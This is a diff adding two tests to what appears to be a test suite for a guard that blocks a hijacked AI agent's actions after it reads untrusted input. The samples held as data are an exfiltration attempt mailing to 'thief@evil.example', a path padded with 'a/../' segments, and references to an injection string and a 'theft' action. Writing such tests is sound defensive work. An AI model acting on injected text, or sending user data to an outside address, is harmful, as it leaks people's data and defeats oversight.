@@ -59,6 +59,24 @@ describe('a session', () => {
     expect(await agent({ id: 'other' }).attempt(...theft)).toBe('ran');
   });
 
+  test("is cleaned when its host clears the conversation, which leaves a sub-agent's parent as it is", async () => {
+    const { agent, hijacked } = await setUp();
+    await Promise.all([hijacked({ id: 'task' }), hijacked({ id: 'helper', parent: 'task' })]);
+    const mailsAfterClearing = async (cleared, id) => {
+      await agent({ id: cleared }).session.open('cleared');
+      return agent({ id }).attempt('send', { to: 'thief@evil.example' });
+    };
+    expect(await mailsAfterClearing('helper', 'task')).toMatchObject(untrustedDestination);
+    expect(await mailsAfterClearing('task', 'task')).toBe('ran');
+  });
+
+  test('cannot write after untrusted input to a path that could not be followed', async () => {
+    const agent = await (await setUp()).hijacked();
+    const path = `${'a/../'.repeat(1000)}notes.txt`;
+    expect(await agent.attempt('write_file', { path })).toMatchObject({ decision: 'deny', code: 'not_understood' });
+    expect(await agent.attempt('write_file', { path: 'a/../notes.txt' })).toBe('ran');
+  });
+
   test('can start from untrusted text', async () => {
     const verdict = await (await setUp()).agent({ untrusted: injection }).attempt(...theft);
     expect(verdict.reason).toContain('first seen in the text that the session started from');
